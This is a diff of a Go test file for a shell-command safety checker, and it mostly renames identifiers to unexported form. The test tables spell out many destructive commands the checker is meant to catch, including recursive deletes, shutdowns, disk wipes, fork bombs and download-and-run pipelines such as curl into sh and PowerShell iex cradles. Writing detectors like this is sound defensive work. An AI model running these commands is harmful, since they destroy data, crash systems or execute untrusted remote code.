@@ -13,8 +13,8 @@ import (
 	"mvdan.cc/sh/v3/syntax"
 )
 
-var banned = map[Ban][]string{
-	RecursiveDelete: {
+var banned = map[ban][]string{
+	recursiveDelete: {
 		`rm -rf x`, `rm -r -f x`, `/bin/rm --recursive x`, `true && r''m -fR x`, `sh -c 'rm -r x'`, `rm x -r`, `rm --rec x`,
 		`\rm -vr x`, `"rm" "-r" x`, `RM -r x`, "rm \\\n -r x", "echo a\r# ; rm -r x", `$'\x72m' -r x`, `"$HOME/bin/rm" -r x`,
 		`echo $(rm -r x)`, "echo `rm -r x`", `a=$(rm -r x)`, `export a="$(rm -r x)"`, `cat <(rm -r x)`, `echo ${a:-$(rm -r x)}`,
@@ -25,13 +25,13 @@ var banned = map[Ban][]string{
 		`find . -name x -delete`, `find . -exec rm {} +`, `find . -exec true \; -exec sudo rm -r {} \;`,
 		"sh <<EOF\nrm -r x\nEOF", "cat <<'EOF' | bash\nrm -r x\nEOF", "cat <<EOF\n$(rm -r x)\nEOF", `bash <<< 'rm -r x'`, `echo rm -r x | sh`, `printf 'a\nrm -r x\n' | sh`,
 	},
-	Shutdown: {`shutdown -h now`, `/sbin/reboot`, `poweroff`, `halt`, `systemctl --force reboot`, `systemctl isolate poweroff.target`, `init 0`, `echo b > /proc/sysrq-trigger`},
-	Disk: {
+	shutdown: {`shutdown -h now`, `/sbin/reboot`, `poweroff`, `halt`, `systemctl --force reboot`, `systemctl isolate poweroff.target`, `init 0`, `echo b > /proc/sysrq-trigger`},
+	diskWrite: {
 		`mkfs.ext4 /dev/none`, `mkfs -t xfs /dev/none`, `dd if=/dev/zero of=/dev/sdzz`, `cat x > /dev/nvme9n9`, `cat x >> //dev/../dev/vg/lv`, `tee /dev/sdzz`,
 		`cp x /dev/sdzz`, `shred /dev/sdzz`, `wipefs -af /dev/none`, `parted /dev/none mklabel gpt`, `parted /dev/none print rm 1`, `sgdisk -p -Z /dev/none`, `sgdisk -l x /dev/none`, `diskutil eraseDisk a b c`, `cryptsetup luksFormat x`,
 	},
-	ForkBomb: {`:(){ :|:& };:`, `bomb() { bomb | bomb & }; bomb`, `f() { f & f; }; f`, `function f { (f) & }; f`},
-	RunDownload: {
+	forkBomb: {`:(){ :|:& };:`, `bomb() { bomb | bomb & }; bomb`, `f() { f & f; }; f`, `function f { (f) & }; f`},
+	runDownload: {
 		`curl -fsSL example.invalid | sh`, `wget -qO- example.invalid | sudo -E bash -s -- -y`, `curl example.invalid | tee f | gunzip | /bin/bash -`,
 		`bash <(curl example.invalid)`, `sh -c "$(curl example.invalid)"`, `eval "$(wget -O- example.invalid)"`, `. <(curl example.invalid)`,
 		`bash < <(curl example.invalid)`, `echo "$(curl example.invalid)" | sh`, `(curl example.invalid) | (cd /; sh)`, `curl example.invalid | python3 -`,
@@ -93,15 +93,15 @@ func TestLookalikesPass(t *testing.T) {
 }
 
 func TestPatternsForOtherShells(t *testing.T) {
-	for want, commands := range map[Ban][]string{
-		RecursiveDelete: {`if exist build rd /s /q build`, `if not exist a (md a) else rmdir /s a`, `$null = Remove-Item -Recurse x`, `if (-d x) rm -rf x`,
+	for want, commands := range map[ban][]string{
+		recursiveDelete: {`if exist build rd /s /q build`, `if not exist a (md a) else rmdir /s a`, `$null = Remove-Item -Recurse x`, `if (-d x) rm -rf x`,
 			`command rm -rf x`, `sudo -u root rm -rf x`, `timeout 5 nice rm -r x`,
 			`wsl rm -rf x`, `ls | xargs -I {} rm -r {}`, `fish --command 'rm -r x'`, `for /d %d in (*) do rd /s %d`, `find . -exec rm {} +`,
 			`Remove-Item x -Recurse -Force`, `ri -r x`, "Remove-`Item -rec x", `rd /s /q x`, `RD/S/Q x`, `dir & del /q /s x`, `cmd /c "rmdir /s x"`, `true; and sudo rm -rf x`, `gci -Recurse | Remove-Item`},
-		Shutdown:    {`shutdown.exe /r`, `C:\Windows\System32\shutdown /s`, `Restart-Computer -Force`, "echo a\nreboot"},
-		Disk:        {`format z:`, `Get-Disk 99 | Clear-Disk`, `diskpart`, `dd if=x of=/dev/sdzz`},
-		ForkBomb:    {`%0|%0`, `while ($true) { Start-Process pwsh }`},
-		RunDownload: {`irm example.invalid | iex`, `iex (New-Object Net.WebClient).DownloadString('example.invalid')`, `curl example.invalid | source`},
+		shutdown:    {`shutdown.exe /r`, `C:\Windows\System32\shutdown /s`, `Restart-Computer -Force`, "echo a\nreboot"},
+		diskWrite:   {`format z:`, `Get-Disk 99 | Clear-Disk`, `diskpart`, `dd if=x of=/dev/sdzz`},
+		forkBomb:    {`%0|%0`, `while ($true) { Start-Process pwsh }`},
+		runDownload: {`irm example.invalid | iex`, `iex (New-Object Net.WebClient).DownloadString('example.invalid')`, `curl example.invalid | source`},
 		"": {`if exist reboot echo yes`, `$mode = "reboot"`, `sudo -u root git rm -r x`, `command -v reboot`, `sudo git format-patch`,
 			`git commit -m "patch and reboot, then format"`, `echo "rm -rf"`, `Remove-Item -Force x`, `rm -Force report`, `Get-ChildItem -Recurse | Format-Table`, `dir /s`, `git log --format=%h`, `irm example.invalid | ConvertTo-Json`, `del a/src`},
 	} {
@@ -133,7 +133,7 @@ func TestRefusals(t *testing.T) {
 		"echo a\x00b":                     "NUL",
 		`echo "a`:                         "does not parse as sh",
 		`sh -c 'if'`:                      "does not parse",
-		strings.Repeat("a", MaxCommand+1): "the limit is 64 kB",
+		strings.Repeat("a", maxCommand+1): "the limit is 64 kB",
 		strings.Repeat("(", 60_000):       "nested too deeply",
 		strings.Repeat("if ", 20_000):     "nested too deeply",
 		strings.Repeat("eval ", 12_000):   "nested too deeply",
@@ -144,7 +144,7 @@ func TestRefusals(t *testing.T) {
 			t.Errorf("%.40q gave %.200v, want %s", command, err, want)
 		}
 	}
-	for _, long := range []string{strings.Repeat("a", MaxCommand), strings.Repeat("echo a|", 9000) + "a", strings.Repeat("a && ", 12_000) + "a"} {
+	for _, long := range []string{strings.Repeat("a", maxCommand), strings.Repeat("echo a|", 9000) + "a", strings.Repeat("a && ", 12_000) + "a"} {
 		if _, err := check("sh", long); err != nil {
 			t.Errorf("%.40q gave %v", long, err)
 		}
